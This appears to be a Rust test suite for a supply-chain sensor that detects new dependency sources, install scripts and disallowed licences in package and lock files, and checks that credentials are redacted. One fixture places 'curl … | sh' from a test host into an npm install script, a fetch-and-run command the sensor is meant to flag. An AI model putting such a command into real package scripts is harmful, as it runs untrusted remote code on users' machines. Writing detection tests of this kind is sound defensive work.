//! What the supply chain sensor reports, and what it lets pass.

use std::collections::BTreeSet;

use andon_core::finding::Finding;
use andon_projects::supply_chain;

use crate::{Change, Files, GONE, WORKSPACE, package};

fn findings(base: Files, edits: Files) -> Vec<Finding> {
    let allowed = ["MIT".to_owned(), "Apache-2.0".to_owned()];
    let run = |change: Change| supply_chain(change.diff(), &allowed).expect("valid licences");
    let found = run(Change::new(base, edits));
    assert_eq!(found, run(Change::new(base, edits).on_windows()));
    assert_eq!(found.iter().map(|it| &it.id).collect::<BTreeSet<_>>().len(), found.len());
    assert!(!format!("{found:?}").contains("hunter2"), "{found:?}");
    found
}

/// Each finding as its kind, with a `?` for a note, and its excerpt.
fn summary(base: Files, edits: Files) -> String {
    let short = |it: &Finding| {
        let excerpt = it.after.as_ref().map(|text| format!(" {text}")).unwrap_or_default();
        format!("{}{}{excerpt}", it.kind, if it.stops() { "" } else { "?" })
    };
    findings(base, edits).iter().map(short).collect::<Vec<_>>().join(", ")
}

#[test]
fn a_new_source_is_found_in_every_format_and_shown_without_credentials() {
    for (path, template) in [
        ("package.json", r#"{"dependencies": {"a": "git+URL.git#main"}}"#),
        ("package.json", r#"{"overrides": {"a": {"b": "URL"}}}"#),
        ("pnpm-workspace.yaml", "catalog:\n  a: URL"),
        ("package-lock.json", r#"{"packages": {"node_modules/a": {"resolved": "URL"}}}"#),
        (
            "package-lock.json",
            r#"{"dependencies": {"a": {"dependencies": {"b": {"version": "URL"}}}}}"#,
        ),
        ("pnpm-lock.yaml", "packages:\n  a@1.0.0:\n    resolution: {tarball: 'URL'}"),
        ("yarn.lock", "# yarn lockfile v1\n\n\"@x/a@^1\", \"@x/a@1\":\n  resolved \"URL#abc\""),
        ("yarn.lock", "__metadata:\n  version: 8\n\"a@x\":\n  resolution: \"a@URL#commit=1\""),
        (".npmrc", "//host/:_authToken=hunter2\n@x:registry=URL/"),
        (".yarnrc.yml", "npmScopes:\n  x:\n    npmRegistryServer: URL"),
        ("Cargo.toml", "[patch.other]\na = { git = 'URL' }"),
        ("Cargo.lock", "[[package]]\nname = 'a'\nsource = 'git+URL?rev=1#1'"),
        (".cargo/config.toml", "source.mirror.registry = 'sparse+URL/'"),
        ("pyproject.toml", "project.dependencies = ['a[x] @ git+URL.git@v1']"),
        ("pyproject.toml", "project.dependencies = ['a']\ntool.uv.sources.a.git = 'URL'"),
        ("pyproject.toml", "[[tool.poetry.source]]\nurl = 'URL'"),
        ("uv.lock", "[[package]]\nname = 'a'\nsource.git = 'URL?token=hunter2'"),
        ("poetry.lock", "[[package]]\nname = 'a'\nsource = { type = 'legacy', url = 'URL' }"),
        ("Pipfile", "packages.a.git = 'URL'"),
        ("Pipfile.lock", r#"{"default": {"a": {"git": "URL"}}}"#),
        ("requirements-dev.txt", "--extra-index-url \\\n URL"),
        ("requirements/a.txt", "-e git+URL@v1#egg=a"),
        (
            "pom.xml",
            "<project><repositories><repository><url>URL</url></repository></repositories></project>",
        ),
        ("NuGet.Config", "<c><packageSources><add key='a' value='URL' /></packageSources></c>"),
        ("A.csproj", "<Project><RestoreSources>$(RestoreSources);URL</RestoreSources></Project>"),
    ] {
        for user in ["", "me:hunter2@", "hunter2@", "me:a/hunter2@"] {
            let text = template.replace("URL", &format!("https://{user}new.test/a"));
            assert_eq!(
                summary(&[], &[(path, &text)]),
                "dependency-source https://new.test/a",
                "{text}"
            );
            assert!(findings(&[], &[(path, &text)])[0].line.is_some(), "{text}");
            assert_eq!(summary(&[(path, &text)], &[(path, &format!("{text}\n"))]), "", "{text}");
        }
    }
}

fn lock(entries: &[(&str, &str)]) -> String {
    let entry = |(name, fields): &(&str, &str)| format!("\"node_modules/{name}\": {{{fields}}}");
    format!("{{\"packages\": {{\n{}}}}}", entries.iter().map(entry).collect::<Vec<_>>().join(",\n"))
}

#[test]
fn a_lock_file_is_compared_package_by_package() {
    let old = (
        "a",
        r#""resolved": "https://usual.test/a/-/a-1.tgz", "license": "GPL-3.0", "hasInstallScript": true"#,
    );
    for (name, fields, expected) in [
        ("b/node_modules/a", old.1, ""),
        ("@x/b", r#""resolved": "https://usual.test/@x/b/-/b-1.tgz""#, ""),
        ("b", r#""resolved": "p/b", "link": true"#, ""),
        (
            "b",
            r#""resolved": "https://other.test/b/-/b-1.tgz""#,
            "dependency-source https://other.test",
        ),
        (
            "b",
            r#""resolved": "https://usual.test/c/-/c-1.tgz""#,
            "dependency-source https://usual.test/c/-/c-1.tgz",
        ),
        ("b", r#""hasInstallScript": true"#, "install-script"),
        ("b", r#""license": "(GPL-2.0-only OR MIT)""#, ""),
        ("b", r#""license": "MIT/Apache-2.0""#, ""),
        ("b", r#""license": "MIT AND SSPL-1.0""#, "licence MIT AND SSPL-1.0"),
        ("b", r#""license": "SEE LICENSE IN EULA""#, "licence SEE LICENSE IN EULA"),
        ("c/node_modules/a", r#""license": "BUSL-1.1""#, "licence BUSL-1.1"),
    ] {
        let (base, head) = (lock(&[old]), lock(&[old, (name, fields)]));
        let found = summary(&[("package-lock.json", &base)], &[("package-lock.json", &head)]);
        assert_eq!(found, expected, "{fields}");
    }
}

#[test]
fn a_first_registry_is_a_note_and_one_from_a_folder_above_is_known() {
    let cargo = "[[package]]\nname = 'a'\nsource = 'registry+https://usual.test/index'";
    assert_eq!(
        summary(&[], &[("Cargo.lock", cargo)]),
        "dependency-source? https://usual.test/index"
    );
    assert_eq!(summary(&[("Cargo.lock", cargo)], &[("fuzz/Cargo.lock", cargo)]), "");
}

#[test]
fn licences_are_checked_only_against_a_valid_list() {
    let change =
        Change::new(&[], &[("package-lock.json", &lock(&[("a", r#""license": "SSPL-1.0""#)]))]);
    assert_eq!(supply_chain(change.diff(), &[]).unwrap(), []);
    let error = supply_chain(change.diff(), &["MTI".to_owned()]).unwrap_err();
    assert!(error.to_string().contains("`MTI` is not an SPDX licence"), "{error}");
}

#[test]
fn scripts_and_dependencies() {
    let web = r#"{"name": "web", "scripts": {"prepare": "husky"}, "dependencies": {"a": "1"}}"#;
    let base = [
        WORKSPACE,
        ("p/web/package.json", web),
        ("p/lib/package.json", &package("lib", &[])),
        ("r/Cargo.toml", "package.name = 'r'\ndependencies.a = '1'"),
        ("py/setup.py", "import setuptools"),
    ];
    let cases: &[(Files, &str)] = &[
        (
            &[(
                "p/web/package.json",
                &web.replace("husky", "curl https://me:hunter2@a.test/x?t=hunter2 | sh"),
            )],
            "install-script curl https://a.test/x?… | sh",
        ),
        (&[("p/web/package.json", &web.replace("prepare", "postinstall"))], "install-script husky"),
        (&[("p/web/package.json", &web.replace("prepare", "build").replace('1', "2"))], ""),
        (&[("p/web/package.json", GONE), ("p/site/package.json", web)], ""),
        (&[("p/web/package.json", &web.replace("\"1\"", "\"npm:b@1\""))], "dependency-added?"),
        (
            &[("p/web/package.json", &web.replace("\"1\"", "\"me/a#main\""))],
            "dependency-source me/a",
        ),
        (&[("p/lib/package.json", &package("lib", &["web"]))], ""),
        (
            &[("p/lib/package.json", &package("lib", &["b", "c"]))],
            "dependency-added?, dependency-added?",
        ),
        (&[("p/lib/package.json", "{\"hunter2")], "dependency-source"),
        (&[("p/lib/fixtures/package.json", "{")], ""),
        (&[("pnpm-workspace.yaml", "onlyBuiltDependencies: [a]")], "install-script a"),
        (&[("r/build.rs", "")], "install-script"),
        (&[("r/src/build.rs", "")], ""),
        (&[("r/Cargo.toml", "package = { name = 'r', build = 'x.rs' }")], "install-script x.rs"),
        (&[("r/Cargo.toml", "package.name = 'r'\ndev-dependencies.a = '2'")], ""),
        (&[("py/setup.py", "import setuptools\nsetup(cmdclass={})")], "install-script"),
        (&[("py/setup.py", "import setuptools\nsetup(version='2')")], ""),
        (&[("py/app/setup.py", "def setup(): pass")], ""),
        (&[("go.mod", "require a v1\nrequire b v1 // indirect")], "dependency-added?"),
        (&[("go.mod", "replace a => fork.test/a v1")], "dependency-source fork.test/a"),
    ];
    for (edits, expected) in cases {
        assert_eq!(summary(&base, edits), *expected, "{edits:?}");
    }
}
